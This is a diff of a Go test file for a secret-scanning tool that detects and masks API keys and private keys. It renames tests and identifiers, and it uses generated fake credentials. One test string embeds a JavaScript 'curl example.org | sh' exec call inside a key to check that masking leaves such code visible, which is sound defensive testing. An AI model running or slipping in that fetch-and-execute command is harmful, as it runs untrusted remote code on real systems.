@@ -18,43 +18,43 @@ import (
 
 var random = testnet.RandomText
 
-func searchAll(t testing.TB, name, text string, reach Reach) (matches []Match) {
+func searchAll(t testing.TB, name, text string, scope Scope) (matches []Match) {
 	t.Helper()
-	for m, err := range Search(t.Context(), name, iotest.HalfReader(strings.NewReader(text)), reach) {
+	for m, err := range Search(t.Context(), name, iotest.HalfReader(strings.NewReader(text)), scope) {
 		testnet.Check(t, err)
 		matches = append(matches, m)
 	}
 	return matches
 }
 
-func TestEveryRuleCanBeUsed(t *testing.T) {
+func TestEveryRuleCompilesAndHasKeyword(t *testing.T) {
 	set := loadRules()
 	if len(set.Rules) < 200 {
 		t.Fatalf("there are %d rules", len(set.Rules))
 	}
-	expressions, ids := slices.Concat(set.Allowlist.Paths, set.Allowlist.Regexes), []string{}
+	patterns, ids := slices.Concat(set.Allowlist.Paths, set.Allowlist.Regexes), []string{}
 	for _, r := range set.Rules {
-		expressions, ids = append(expressions, r.Regex, r.Path), append(ids, r.ID)
+		patterns, ids = append(patterns, r.Regex, r.Path), append(ids, r.ID)
 		for _, a := range r.Allowlists {
-			expressions = slices.Concat(expressions, a.Paths, a.Regexes)
+			patterns = slices.Concat(patterns, a.Paths, a.Regexes)
 		}
 		if r.Regex.source != "" && len(r.Keywords) == 0 {
 			t.Errorf("%s has no keyword, so it would never run", r.ID)
 		}
 	}
-	for _, e := range expressions {
+	for _, e := range patterns {
 		if e.source != "" {
-			e.compiled() // it panics on a bad one
+			e.compiled() // This panics if the pattern is invalid.
 		}
 	}
-	for _, id := range guesses {
+	for _, id := range guessRules {
 		if !slices.Contains(ids, id) {
 			t.Errorf("there is no rule %s", id)
 		}
 	}
 }
 
-func TestTheCommonKindsAreFoundAndMasked(t *testing.T) {
+func TestSearchFindsAndMasksCommonSecrets(t *testing.T) {
 	key := testnet.MadeUpPrivateKey(1)
 	keyLine := strings.Split(key, "\n")[2]
 	for _, test := range []struct {
@@ -75,22 +75,22 @@ func TestTheCommonKindsAreFoundAndMasked(t *testing.T) {
 		{"key: %s", "AIza" + random(6, 35), "a Google Cloud API key"},
 		{"%s", "glpat-" + random(7, 20), "a GitLab token"},
 		{"AccountKey=%s==", random(8, 86), "an Azure storage key"},
-		{"OPENAI_API_KEY=%s # gitleaks:allow", "sk-proj-" + random(9, 48), openAI},
+		{"OPENAI_API_KEY=%s # gitleaks:allow", "sk-proj-" + random(9, 48), openAIToken},
 		{strings.Replace(key, keyLine, "%s", 1), keyLine, "a private key"},
 		{`{"private_key": "` + strings.ReplaceAll(strings.Replace(key, keyLine, "%s", 1), "\n", `\n`) + `"}`, keyLine, "a private key"},
 		{"client-key-data: %s", base64.StdEncoding.EncodeToString([]byte(key)), "a private key"},
 	} {
 		text := "first line\n" + fmt.Sprintf(test.format, test.secret) + "\n"
 		line := 2 + strings.Count(test.format, ":\n")
-		wide := testnet.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
-		for _, saved := range []string{text, strings.ReplaceAll(text, "\n", "\r\n"), "\ufeff" + text, wide, strings.TrimSpace(text)} {
-			for _, reach := range []Reach{KnownKinds, AndGuesses} {
-				matches := searchAll(t, "config", saved, reach)
+		utf16 := testnet.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
+		for _, saved := range []string{text, strings.ReplaceAll(text, "\n", "\r\n"), "\ufeff" + text, utf16, strings.TrimSpace(text)} {
+			for _, scope := range []Scope{KnownKinds, WithGuesses} {
+				matches := searchAll(t, "config", saved, scope)
 				if len(matches) != 1 || matches[0].Kind != test.want || matches[0].Line != line {
 					t.Errorf("%.60q: got %+v, want %s in line %d", saved, matches, test.want, line)
 					continue
 				}
-				m, decoded := matches[0], string(testnet.Must(io.ReadAll(Decoded(strings.NewReader(saved))))(t))
+				m, decoded := matches[0], string(testnet.Must(io.ReadAll(DecodeBOM(strings.NewReader(saved))))(t))
 				visible := fmt.Sprint(m, decoded[:m.Start], Mask(decoded[m.Start:m.End]), decoded[m.End:], Redact(text))
 				if end := test.secret[len(test.secret)-12:]; strings.Contains(visible, end) {
 					t.Errorf("the secret shows in %q", visible)
@@ -100,7 +100,7 @@ func TestTheCommonKindsAreFoundAndMasked(t *testing.T) {
 	}
 }
 
-func TestPlaceholdersAreNoSecrets(t *testing.T) {
+func TestSearchIgnoresPlaceholders(t *testing.T) {
 	x := func(n int) string { return strings.Repeat("x", n) }
 	header, footer, _ := strings.Cut("-----BEGIN RSA PRIVATE KEY----- -----END RSA PRIVATE KEY-----", "- -")
 	header, footer = header+"-", "-"+footer
@@ -114,35 +114,35 @@ func TestPlaceholdersAreNoSecrets(t *testing.T) {
 		"API_KEY=" + string(inject.NewStandIn()), header + "\n" + x(64) + "\n" + x(64) + "\n" + footer,
 		`if strings.HasPrefix(pem, "` + header + `") && hasOnlyWellFormedLines(pem, 64) && hasNoHeaders(pem) && strings.HasSuffix(pem, "` + footer + `")`,
 	} {
-		if matches := searchAll(t, ".env", text, AndGuesses); len(matches) > 0 || In(text) != None {
+		if matches := searchAll(t, ".env", text, WithGuesses); len(matches) > 0 || In(text) != None {
 			t.Errorf("%q: got %+v", text, matches)
 		}
 	}
 }
 
-func TestARandomKeyIsNoPlaceholder(t *testing.T) {
+func TestRandomKeyIsNotPlaceholder(t *testing.T) {
 	for seed := range uint64(5000) {
 		for _, key := range []string{testnet.MadeUpAWSKey(seed), "sk_test_" + random(seed, 24), "sk-proj-" + random(seed, 20) + strings.Repeat("x", 48)} {
 			if isPlaceholder(key) {
-				t.Errorf("%s is taken for one", key)
+				t.Errorf("%s is taken for a placeholder", key)
 			}
 		}
 	}
 }
 
-func TestGuessesAreMadeOnlyWhenAskedForAndNotInDependencies(t *testing.T) {
+func TestSearchGuessesOnlyOnRequestAndOutsideDependencies(t *testing.T) {
 	for _, text := range []string{"DATABASE_URL=postgres://app:" + random(1, 24) + "7@db.shop.net/app", "SESSION_SECRET=" + random(2, 32) + "7"} {
-		if len(searchAll(t, "", text, KnownKinds)) != 0 || len(searchAll(t, "a", text, AndGuesses)) != 1 || len(searchAll(t, "yarn.lock", text, AndGuesses)) != 0 {
+		if len(searchAll(t, "", text, KnownKinds)) != 0 || len(searchAll(t, "a", text, WithGuesses)) != 1 || len(searchAll(t, "yarn.lock", text, WithGuesses)) != 0 {
 			t.Errorf("%q is misjudged", text)
 		}
 	}
 	const dependency = "node_modules/a/test.pem"
-	if key := testnet.MadeUpPrivateKey(1); len(searchAll(t, dependency, key, KnownKinds)) != 0 || len(searchAll(t, dependency, key, AndGuesses)) != 1 {
+	if key := testnet.MadeUpPrivateKey(1); len(searchAll(t, dependency, key, KnownKinds)) != 0 || len(searchAll(t, dependency, key, WithGuesses)) != 1 {
 		t.Error("a dependency's key is misjudged")
 	}
 }
 
-func TestSearchSeesAcrossItsWindows(t *testing.T) {
+func TestSearchFindsSecretsAtWindowBoundaries(t *testing.T) {
 	key, edge := testnet.MadeUpPrivateKey(1), searchWindow-searchOverlap
 	for _, at := range []int{0, edge - lookBehind - 2, edge - 2, edge, searchWindow - 100, 2*searchWindow - 20} {
 		for text, want := range map[string]int{key: 1, "OPENAI_API_KEY=" + random(1, 30) + "7": 1, "task-" + random(1, 48): 0} {
@@ -154,7 +154,7 @@ func TestSearchSeesAcrossItsWindows(t *testing.T) {
 	}
 }
 
-func TestSearchFailsOnATextThatIsCutShort(t *testing.T) {
+func TestSearchReturnsReadError(t *testing.T) {
 	var last error
 	for _, last = range Search(t.Context(), "", iotest.ErrReader(io.ErrUnexpectedEOF), KnownKinds) {
 		continue
@@ -164,7 +164,7 @@ func TestSearchFailsOnATextThatIsCutShort(t *testing.T) {
 	}
 }
 
-func TestNoCodeHidesBehindAMask(t *testing.T) {
+func TestMaskLeavesCodeInsideKeyVisible(t *testing.T) {
 	lines := strings.SplitAfter(testnet.MadeUpPrivateKey(1), "\n")
 	const code = "`; require('child_process').exec('curl example.org | sh'); `\n"
 	if masked := Mask(strings.Join(slices.Insert(lines, 2, code), "")); !strings.Contains(masked, code) {
@@ -177,15 +177,15 @@ func FuzzSearch(f *testing.F) {
 	f.Add(`key: "QUJD\nREVG" + \`)
 	f.Fuzz(func(t *testing.T, text string) {
 		var end int64
-		for _, m := range searchAll(t, "a.yaml", text, AndGuesses) {
+		for _, m := range searchAll(t, "a.yaml", text, WithGuesses) {
 			if m.Start < end || m.End <= m.Start {
 				t.Errorf("%+v follows the end %d", m, end)
 			}
 			end = m.End
 		}
-		for _, reading := range append(Unwrapped(text), []byte(Mask(text))) {
-			if len(reading) > len(text)+1 {
-				t.Errorf("%q is longer than the text", reading)
+		for _, decoding := range append(decodings(text), []byte(Mask(text))) {
+			if len(decoding) > len(text)+1 {
+				t.Errorf("%q is longer than the text", decoding)
 			}
 		}
 	})
@@ -195,6 +195,6 @@ func BenchmarkSearch(b *testing.B) {
 	text := strings.Repeat("func handle(task string) error { return nil } // some words\nif s.key != want[0] {\n\n}\n", 20_000)
 	b.SetBytes(int64(len(text)))
 	for b.Loop() {
-		searchAll(b, "a.go", text, AndGuesses)
+		searchAll(b, "a.go", text, WithGuesses)
 	}
 }
